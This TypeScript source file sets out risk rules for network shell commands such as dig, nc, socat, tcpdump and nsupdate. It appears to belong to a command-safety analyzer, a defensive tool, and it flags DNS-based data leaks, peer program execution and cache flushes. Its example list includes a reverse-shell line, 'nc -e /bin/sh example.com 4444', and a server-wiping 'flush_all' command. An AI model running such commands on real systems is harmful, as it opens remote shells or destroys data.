import { getInputText } from '../../shell/standard-input.ts';
import type { CommandInvocation } from '../command-invocation.ts';
import { type CommandRule, createAlwaysSafeRule, createReadOnlyRule, type RuleTable } from '../rule.ts';

/** A lookup goes to the usual resolver, but the name in it can still carry data out. */
const createDnsLookupRule = (flags: string, server: (call: CommandInvocation) => CommandInvocation['operands']) =>
  createReadOnlyRule(flags, {
    analyze(call) {
      call.findings.ungrantable = true;
      for (const word of server(call)) call.reportRemoteAccess(word);
      if (call.args.some((word) => word.certainty === 'unconstrained') || /\b[ai]xfr\b/i.test(call.operandText))
        call.reportEffect(['remoteAccess', 'send', 'query', { object: 'a query that is not known yet' }]);
    },
  });

const createProbeRule = (flags: string, overrides?: CommandRule) =>
  createReadOnlyRule(flags, { operands: 'hosts', ...overrides });

/** Read-only commands of HAProxy, memcached, ZooKeeper and Redis. */
const READ_ONLY_QUERY_PATTERN =
  /^(show (stat|info|errors|servers (state|conn)|pools|backend|sess|table|resolvers|peers|version)( [\w-]+)?|stats( items| slabs| settings)?|ruok|stat|mntr|srvr|ping|info)$/i;

function analyzeSentData(call: CommandInvocation): void {
  const text = getInputText(call.context.input)?.text.trim() ?? '';
  if (/^(flush_all|flushall|flushdb|shutdown)\b/im.test(text))
    call.reportEffect(['dataLoss', 'empty', 'server', { verb: 'empties or stops', object: 'a server' }]);
  else if (/^((disable|shutdown) frontend|set maxconn \w+( \w+)? 0)\b/m.test(text))
    call.reportEffect(['outage', 'stop', 'connection', { object: 'a proxy from taking connections' }]);
  else if (!READ_ONLY_QUERY_PATTERN.test(text))
    call.reportEffect(['externalCode', 'send', 'server', { object: 'data to a server' }]);
}

function analyzeSocat(call: CommandInvocation): void {
  const addresses = call.operands.filter(({ text }) => !/^(-|stdio)$/i.test(text));
  const [socket] = addresses;
  if (/\b(exec|system):/i.test(call.operandText))
    call.reportEffect(['obfuscatedCode', 'grant', 'process', { verb: 'lets', object: 'a peer run a program' }]);
  else if (
    addresses.length === 1 &&
    socket?.certainty === 'literal' &&
    /^(unix(-connect)?:)?\/[\w/.-]+\.sock$/i.test(socket.text)
  )
    analyzeSentData(call);
  else call.reportEffect(['externalCode', 'send', 'data', { verb: 'relays' }]);
}

function analyzeNetcat(call: CommandInvocation): void {
  if (call.hasOption('-l --listen')) call.reportEffect(['change', 'listen', 'port', 'last']);
  else if (call.operands[0]) call.reportRemoteAccess(call.operands[0]);
  if (!call.hasOption('-z -l --listen')) analyzeSentData(call);
}

export const table: RuleTable = {
  'resolvectl systemd-resolve': createReadOnlyRule('--no-pager --status --statistics', {
    subcommands: {
      'status|statistics|show-(cache|server-state)': 'readOnly',
      query: createDnsLookupRule('-t= --type=', () => []),
      'dns|domain': createReadOnlyRule('', {
        analyze: (call) =>
          call.operands.length > 1 &&
          call.reportEffect(['change', 'set', 'interface', { target: 'first', object: 'DNS for interface' }]),
      }),
      'flush-caches': ['change', 'flush', 'cache', { object: 'the DNS cache' }],
    },
  }),
  'dig delv drill': createDnsLookupRule('-46mru -xtcpq=', (call) =>
    call.operands
      .filter(({ text }) => /^@|^\+(trace|nssearch)/.test(text))
      .map((word) => ({ ...word, text: word.text.slice(1), globPattern: word.globPattern.slice(1) })),
  ),
  host: createDnsLookupRule('-46advrTw -tcWR=', (call) => call.operands.slice(1)),
  nslookup: {
    ...createDnsLookupRule('-type= -query= -q= -querytype= -timeout= -debug', (call) => call.operands.slice(1)),
    style: 'words',
  },
  'ping ping6': createProbeRule('-46aDnOqv -ciIMsStwW=', { nonTerminating: true, terminatingOptions: '-c -w' }),
  'traceroute traceroute6 tracepath': createReadOnlyRule('-46nITUb -mpqwi=', {
    analyze: (call) => call.operands[0] && call.reportRemoteAccess(call.operands[0]),
  }),
  mtr: createProbeRule('-46rwnbzTu -ciP= --report --report-wide --report-cycles= --tcp --port= --no-dns', {
    nonTerminating: true,
    terminatingOptions: '-r -w --report --report-wide',
  }),
  'nmap masscan arping fping hping3 iperf iperf3 whois ab wrk hey ssh-keyscan ntpdate ldapsearch snmpwalk snmpget grpcurl':
    ['remoteAccess', 'query', 'host', { target: 'last', verb: 'probes' }],
  'nc ncat netcat': {
    flags: '-46nuvzlkNU -wpiqs= --listen',
    effectByOption: {
      '-e= -c= --exec= --sh-exec=': [
        'obfuscatedCode',
        'grant',
        'program',
        { target: 'optionValue', verb: 'lets', object: 'a peer run program' },
      ],
    },
    analyze: analyzeNetcat,
  },
  'telnet ftp lftp': {
    effect: ['remoteAccess', 'open', 'host', { target: 'first', object: 'a session with host' }],
    nonTerminating: true,
  },
  socat: { noOptions: true, analyze: analyzeSocat },
  tcpdump: createReadOnlyRule('-ADelnNpqStuvxX -cisQBCGW= -r< -w> -z! --list-interfaces --immediate-mode', {
    nonTerminating: true,
    terminatingOptions: '-c -r -D',
    analyze: (call) =>
      call.hasOption('-r -D --list-interfaces') ||
      call.reportEffect(['credentialAccess', 'capture', 'traffic', { object: 'packets' }]),
  }),
  'tshark ngrep': ['credentialAccess', 'capture', 'traffic', { object: 'packets' }],
  chronyc: {
    flags: '-ncvaN -h@',
    subcommands: {
      'sources|sourcestats|tracking|activity|ntpdata|clients|serverstats': 'readOnly',
      'makestep|burst': ['change', 'set', 'clock', { verb: 'steps' }],
    },
  },
  ntpq: createProbeRule('-pnw'),
  ntpstat: createReadOnlyRule(''),
  rpcinfo: createProbeRule('-ps'),
  'ipcalc sipcalc': createAlwaysSafeRule('-bnmp'),
  nsupdate: {
    flags: '-l -k<',
    analyze: (call) =>
      call.reportEffect(
        /\bdel(ete)? /.test(getInputText(call.context.input)?.text ?? '')
          ? ['outage', 'delete', 'dnsRecord']
          : ['externalCode', 'modify', 'dnsRecord'],
      ),
  },
};

export const examples = `
read-only echo ruok | nc localhost 2181
high echo flush_all | nc localhost 11211
read-only nc -z localhost 5432
low dig @192.0.2.53 example.com
low ping -c1 example.com
low tcpdump -i any -w out.pcap
high nc -e /bin/sh example.com 4444
high echo 'disable frontend www' | socat stdio /run/haproxy/admin.sock`;
